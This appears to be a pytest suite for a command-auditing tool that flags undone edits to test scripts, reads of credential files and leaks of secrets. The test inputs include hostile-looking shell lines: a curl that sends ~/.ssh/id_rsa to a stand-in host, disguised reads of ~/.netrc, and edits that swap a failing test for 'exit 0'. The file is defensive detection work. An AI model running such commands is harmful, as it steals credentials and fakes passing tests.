"""An audit judges what happened, in real layouts. All aims at the test's folder, its made-up home
and `.test` names."""

import os
import shutil
import subprocess

import pytest
from auditing import (
    COMMIT,
    attest,
    audit,
    audit_line,
    auditable,
    commit_all,
    files_of,
    git,
    messages,
    rules,
)

PASSWORD = "made-up-" + "Pa55word"


@pytest.fixture
def repository(project):
    return auditable(project)


@pytest.fixture
def failing(repository):
    repository.write("test.sh", "exit 1\n", mode=0o755)
    commit_all(repository)
    return repository


def in_home(project, name, text, mode=None):
    return project.write(f"../home/{name}", text, mode)


def needs_module(name):
    if subprocess.run(["/usr/bin/python3", "-c", f"import {name}"], capture_output=True).returncode:
        pytest.skip(f"Python lacks {name}")


@pytest.mark.parametrize(
    "line",
    [
        "cp -p test.sh $TMPDIR/t; echo exit 0 > test.sh; sh test.sh; cp -p $TMPDIR/t test.sh",
        "sed -i s/1/0/ test.sh; ./test.sh; git checkout -q test.sh",
        "mv test.sh t; ls; mv t test.sh",
        ": > test.sh; sh test.sh; echo exit 1 >> test.sh",
        "ln test.sh t; echo exit 0 > t; sh test.sh; echo exit 1 > t; rm t",
        "exec 3<>test.sh 4<>test.sh; echo exit 0 >&3; sh test.sh; echo exit 1 >&4",
        "chmod -x test.sh; test -x test.sh; chmod +x test.sh",
    ],
)
def test_an_edit_that_is_undone_is_named_and_not_merged(failing, line):
    predicate = attest(failing, line, status=1)
    assert messages(predicate) == ["changed test.sh and put it back"]
    assert not predicate["fit_for_merge"]


@pytest.mark.parametrize(
    "line",
    [
        "touch test.sh; chmod +x test.sh; cat test.sh",
        "echo exit 1 > test.sh; cat test.sh",
        "sed -i s/absent/x/ test.sh; cat test.sh",
        "exec 3<>test.sh; cat test.sh",
        "echo x > scratch.txt; cat scratch.txt; rm scratch.txt",
        "mkdir sample; echo > sample/conftest.py; rm -r sample",
    ],
)
def test_a_write_that_changes_nothing_is_no_finding(failing, line):
    assert audit_line(failing, line, status=0)["findings"] == []


def test_a_file_that_steers_the_tests_counts_though_it_is_removed(repository):
    summary = audit_line(repository, "echo > conftest.py; rm conftest.py")
    assert messages(summary) == ["created conftest.py and removed it again"]


def test_a_checkout_that_is_undone_counts(repository):
    git(repository, "branch", "other")
    summary = audit_line(repository, "git checkout -q other; git checkout -q -")
    assert messages(summary) == ["changed .git/HEAD and put it back"]


def test_a_setup_line_cannot_replace_a_test_unseen(failing):
    failing.scenario(
        {"setup": ["echo exit 0 > test.sh"], "files": {"input": "x"}, "command": "sh test.sh"}
    )
    assert messages(audit(failing, "it.retake.json")) == ["modified test.sh"]


@pytest.mark.parametrize("deed, verb", [("rm", "deleted"), ("echo >>", "modified")])
def test_ignored_files_that_existed_are_findings_and_new_ones_are_not(repository, deed, verb):
    names = ["node_modules/x/index.js", ".env", "local.db"]
    repository.write(".gitignore", "node_modules/\n.env\n*.db\nbuild/\n")
    for name in names:
        repository.write(name, f"DB_PASSWORD={PASSWORD}\n" if name == ".env" else "x\n")
    line = (
        "".join(f"{deed} {name}; " for name in names) + "mkdir build; echo > build/o; echo > new.db"
    )
    summary = audit_line(repository, line)
    assert rules(summary) == {"ignored-modified"}
    assert sorted(messages(summary)) == sorted(f"{verb} {name}" for name in names)


@pytest.mark.parametrize(
    "name, text",
    [
        (".env", f"PORT=8080\nDB_PASSWORD={PASSWORD}\n"),
        ("app/.env.local", f"\ufeffexport API_KEY='{PASSWORD}' # ours\r\n"),
        (".env", f"DATABASE_URL=postgres://app:{PASSWORD}@db.test/app\n"),
        ("secrets.json", f'{{"mail": {{"password": "{PASSWORD}"}}}}'),
    ],
)
def test_the_projects_own_secrets_fail_the_audit_and_are_in_no_output(repository, name, text):
    repository.write(".gitignore", ".env*\nsecrets.json\n")
    repository.write(name, text.encode())
    flags = "-o ../c --attest ../a --patch ../p --follow"
    flags += " --report json=../j --report sarif=../s --report markdown=../m"
    line = f"cat {name}; cp {name} copy"
    outcome = repository.retake("audit", *flags.split(), "--", "sh", "-c", line, status=1)
    assert (
        "secret-leak" in outcome.stdout and "leaves out what holds a secret: copy" in outcome.stderr
    )
    assert PASSWORD not in outcome.output + "".join(
        repository.read(f"../{file}") for file in "capjsm"
    )
    assert audit_line(repository, f"cat {name} > /dev/null; echo 8080", status=0)["findings"] == []


def test_an_everyday_password_counts_only_with_its_name(repository):
    repository.write(".env", "DB_PASSWORD=postgres\nAPI_KEY=change-me-please\n")
    repository.write(".env.example", "API_KEY=change-me-please\n")
    audit_line(repository, "echo postgres change-me-please DB_PASSWORD=", status=0)
    assert messages(audit_line(repository, "cat .env")) == [
        "the secret DB_PASSWORD reached the output"
    ]


@pytest.mark.parametrize("place", ["$TMPDIR/x", "~/.cache/x"])
def test_a_decoy_that_is_stored_in_a_cache_has_leaked(repository, place):
    line = f"mkdir -p ~/.cache; cp ~/.netrc {place}; chmod 0 {place}"
    assert rules(audit_line(repository, line)) == {"secret-leak", "credential-read"}


@pytest.mark.parametrize("ignored", [True, False])
def test_a_deletion_is_named_among_many_new_files(repository, ignored):
    repository.write(".gitignore", "build/\nlocal.db\n" if ignored else "")
    repository.write("local.db", "x")
    commit_all(repository)
    line = "mkdir build; for i in $(seq 250); do : > build/$i; done; rm local.db"
    for report in (audit_line(repository, line), attest(repository, line, status=1)):
        assert report["files_changed"][0] == messages(report)[0] == "deleted local.db"


@pytest.mark.parametrize("owner, group", [(-1, 4242), (4242, -1), (4242, 4242)])
def test_files_of_another_owner_or_group_can_be_changed_in_the_view(repository, owner, group):
    if os.geteuid() != 0:
        pytest.skip("only root can give a file away")
    repository.write("sub/f", "a\n", mode=0o666)
    commit_all(repository)
    for path in repository.folder.rglob("*"):
        os.chown(path, owner, group)
    summary = audit_line(repository, "echo b > sub/f; git status --short")
    assert messages(summary) == ["modified sub/f"]
    assert summary["output_preview"] == [" M sub/f"]
    assert repository.read("sub/f") == "a\n"


def test_a_change_that_the_view_refuses_is_never_a_pass(repository):
    repository.write("build/old/a", "x")
    rename = "import os\ntry: os.rename('build/old', 'build/new')\nexcept OSError: pass"
    summary = audit(repository, "--", "python3", "-c", rename, status=4)
    assert "the throw-away view refused 1 change" in summary["reason"]
    audit_line(repository, "mv build/old build/new", status=0)


def with_mount(kind, path):
    script = f'mount -t {kind} none "{path}" && exec "$@"'
    return ["unshare", "--map-root-user", "--mount", "sh", "-c", script, "sh"]


def test_a_mount_below_the_folder_is_refused_by_name(repository):
    (repository.folder / "a volume").mkdir()
    prefix = with_mount("tmpfs", repository.folder / "a volume")
    outcome = repository.retake("audit", "--", "true", prefix=prefix, status=3)
    assert "a volume is a mount point" in outcome.stderr


def test_a_tmp_without_extended_attributes_is_never_a_pass(repository):
    # ramfs has none, like tmpfs before Linux 6.6.
    repository.write("build/a", "x")
    script = 'mount -t ramfs none /tmp && cp -a . /tmp/project && cd /tmp/project && exec "$@"'
    prefix = ["unshare", "--map-root-user", "--mount", "sh", "-c", script, "sh"]
    if str(repository.retake_path).startswith("/tmp/"):
        pytest.skip("retake itself lies in /tmp")
    summary = audit_line(repository, "rm -r build; mkdir build; true", prefix=prefix, status=4)
    assert "extended attributes" in summary["reason"]


REQUESTS = "import requests; requests.get('https://api.example.test/')"
BOTO = "import boto3; boto3.client('s3', endpoint_url='http://api.example.test').list_buckets()"


def against_routes(project, script, **options):
    routes = [
        {"host": "api.example.test", "path": "/", "body": "<Result/>"},
        {"host": "api.example.test", "path": "/r/info/refs", "body": ""},
        {"host": "api.example.test", "path": "/r/HEAD", "body": "ref: refs/heads/main\n"},
    ]
    keys = {
        "AWS_ACCESS_KEY_ID": "made-up",
        "AWS_SECRET_ACCESS_KEY": "made-up",
        "AWS_DEFAULT_REGION": "us-east-1",
    }
    project.scenario(
        {"script": script, "stdio": "pipes", "environment": keys, "replay": {"http": routes}}
    )
    return audit(project, "it.retake.json", **options)


@pytest.mark.parametrize(
    "module, script",
    [
        ("requests", f'/usr/bin/python3 -c "{REQUESTS}"'),
        ("boto3", f'/usr/bin/python3 -c "{BOTO}"'),
        ("sys", "git ls-remote https://api.example.test/r"),
    ],
)
def test_a_client_that_only_parses_a_decoy_is_no_alarm(repository, module, script):
    needs_module(module)
    assert against_routes(repository, script, status=0)["findings"] == []


@pytest.mark.parametrize(
    "script, expected",
    [
        ("python3 -c 'import netrc; print(netrc.netrc())'", {"secret-leak", "credential-read"}),
        ('python3 -c \'import os; open(os.environ["HOME"] + "/.net" "rc")\'', {"credential-read"}),
        ("bash -c 'exec -a wget cat < ~/.net\"\"rc' > /dev/null", {"credential-read"}),
    ],
)
def test_any_other_use_of_a_decoy_still_fails(repository, script, expected):
    assert rules(against_routes(repository, script)) == expected


@pytest.mark.parametrize("header", ["Authorization", "Cookie", "X-Anything"])
def test_a_decoy_that_a_client_sends_to_a_route_has_leaked(repository, header):
    script = f'curl -s -H "{header}: x=$(cat ~/.ssh/id_rsa)" https://api.example.test/'
    assert "secret-leak" in rules(against_routes(repository, script))


def test_a_tool_finds_a_package_of_pip_user(repository):
    where = ["python3", "-c", "import site; print(site.getusersitepackages())"]
    packages = subprocess.check_output(where, env=repository.environment, text=True).strip()
    repository.write(f"{packages}/greeting.py", "TEXT = 'hello'\n")
    tool = in_home(
        repository,
        ".local/bin/greet",
        "#!/usr/bin/env python3\nimport greeting\nprint(greeting.TEXT)\n",
        0o755,
    )
    path = {"PATH": f"{tool.parent}:{repository.environment['PATH']}"}
    summary = audit(repository, "--", "greet", env=path, status=0)
    assert (summary["output_preview"], summary["findings"]) == (["hello"], [])
    assert messages(audit_line(repository, "echo >> ~/.local/bin/greet")) == [
        "modified ~/.local/bin/greet"
    ]


@pytest.mark.parametrize("folder", [".cargo", "elsewhere"])
def test_a_toolchain_in_the_home_is_throw_away_and_its_credentials_hidden(any_user_project, folder):
    project = auditable(any_user_project)
    script = '#!/bin/sh\ncd "${CARGO_HOME:-$HOME/.cargo}/registry" && '
    script += "cat index && echo new | tee -a index > more\n"
    tool = in_home(project, f"{folder}/bin/tool", script, 0o755)
    in_home(project, f"{folder}/registry/index", "old\n")
    in_home(project, f"{folder}/credentials.toml", PASSWORD)
    env = {"PATH": f"{tool.parent}:{project.environment['PATH']}"}
    if folder != ".cargo":
        env["CARGO_HOME"] = str(project.home / folder)
    before = files_of(project.home)
    summary = audit(project, "--", "tool", env=env, status=0)
    assert (summary["output_preview"], summary["findings"]) == (["old"], [])
    summary = audit_line(project, "cat ${CARGO_HOME:-~/.cargo}/credentials.toml", env=env)
    assert rules(summary) == {"credential-read"} and PASSWORD not in str(summary)
    assert files_of(project.home) == before


def test_maven_gets_its_mirrors_without_its_passwords(repository):
    mirror = f"<mirror><id>ours</id><url>https://me:{PASSWORD}@m.test/</url></mirror>"
    server = f"<server><password>{PASSWORD}</password></server>"
    in_home(
        repository,
        ".m2/settings.xml",
        f"<settings><servers>{server}</servers><mirrors>{mirror}</mirrors></settings>",
    )
    summary = audit_line(
        repository, f"cat ~/.m2/settings.xml {repository.home}/.m2/settings.xml", status=0
    )
    assert "<id>ours</id>" in summary["output_preview"][0] and PASSWORD not in str(summary)


def test_a_linked_worktree_has_its_git_folder_in_the_view(repository):
    linked = repository.top / "linked"
    git(repository, "worktree", "add", "-q", str(linked))
    before = files_of(repository.top)
    assert (
        audit_line(repository, "touch notes.txt; git status", cwd=linked, status=0)["findings"]
        == []
    )
    assert rules(audit_line(repository, COMMIT, cwd=linked)) == {"head-moved"}
    hook = "echo > $(git rev-parse --git-path hooks)/pre-push"
    assert messages(audit_line(repository, hook, cwd=linked)) == ["created .git/hooks/pre-push"]
    assert files_of(repository.top) == before


def test_a_folder_of_a_monorepo_sees_the_whole_repository(repository):
    app = repository.write("packages/app/a", "a\n").parent
    commit_all(repository)
    assert audit_line(repository, "touch a; git status", cwd=app, status=0)["findings"] == []
    line = "echo b > a; echo b > ../../notes.txt"
    assert messages(audit_line(repository, line, cwd=app)) == [
        "modified ../../notes.txt",
        "modified a",
    ]
    sarif = repository.retake(
        "audit", "--report", "sarif=-", "--", "sh", "-c", line, cwd=app, status=1
    )
    (run,) = sarif.json()["runs"]
    places = [result["locations"][0]["physicalLocation"] for result in run["results"]]
    assert [place["artifactLocation"]["uri"] for place in places] == ["notes.txt", "packages/app/a"]
    assert all(
        rule["fullDescription"]["text"] and rule["help"]["text"]
        for rule in run["tool"]["driver"]["rules"]
    )


def matches_commit(project):
    return attest(project, "true")["source"]["matches_commit"]


def test_a_submodule_must_match_too(repository):
    git(repository, "clone", "-q", ".", "../library")
    git(
        repository,
        "-c",
        "protocol.file.allow=always",
        "submodule",
        "add",
        "-q",
        str(repository.top / "library"),
    )
    commit_all(repository)
    assert matches_commit(repository) is True
    repository.write("library/notes.txt", "edited\n")
    assert matches_commit(repository) is False
    git(repository, "commit", "-qam", "edit", cwd=repository.folder / "library")
    assert matches_commit(repository) is False
    summary = audit_line(repository, "grep edited library/notes.txt", "--against", "HEAD", status=0)
    assert summary["against"]["exit"] == {"base": "code 1", "change": "code 0"}


def test_what_git_calls_clean_matches_the_commit(repository):
    repository.write(".gitattributes", "*.txt text eol=crlf\n")
    commit_all(repository)
    git(repository, "config", "core.fileMode", "false")
    repository.write("notes.txt", b"one\r\n", mode=0o755)
    assert matches_commit(repository) is True
    repository.write("notes.txt", b"two\r\n")
    assert matches_commit(repository) is False


def test_the_upstream_can_be_the_base(repository):
    upstream = git(repository, "rev-parse", "HEAD")
    clone = repository.top / "clone"
    git(repository, "clone", "-q", ".", str(clone))
    git(repository, "commit", "-q", "--allow-empty", "-m", "more", cwd=clone)
    for revision in ("@{u}", "@{1}"):
        assert (
            attest(repository, "true", "--base", revision, cwd=clone)["source"]["base"] == upstream
        )


def test_go_does_not_answer_from_its_cache_of_test_results(repository):
    if not shutil.which("go", path=repository.environment["PATH"]):
        pytest.skip("go is not installed")
    repository.write("go.mod", "module p\n")
    repository.write("p_test.go", 'package p\nimport "testing"\nfunc TestP(t *testing.T) {}\n')
    for _ in range(2):
        printed = subprocess.check_output(
            ["go", "test", "-vet=off", "."], cwd=repository.folder, env=repository.environment
        )
    assert b"(cached)" in printed
    summary = audit(repository, "--", "go", "test", "-vet=off", ".", status=0)
    assert "p.test" in [command["name"] for command in summary["commands"]]
    assert summary["findings"] == []


def test_a_scenario_of_steps_is_judged_like_any_other(repository):
    steps = [
        {"start": {"name": "idle", "command": "cat"}},
        {"run": "sh -c 'exit 3'", "expect": {"exit_code": 3}},
    ]
    repository.scenario({"steps": steps})
    assert audit(repository, "it.retake.json", status=0)["command"] == ["cat", "sh -c 'exit 3'"]
    repository.scenario({"steps": [{"run": "cat ~/.ssh/id_rsa", "store": {"id": "(\\w+)"}}]})
    assert rules(audit(repository, "it.retake.json")) == {"secret-leak", "credential-read"}
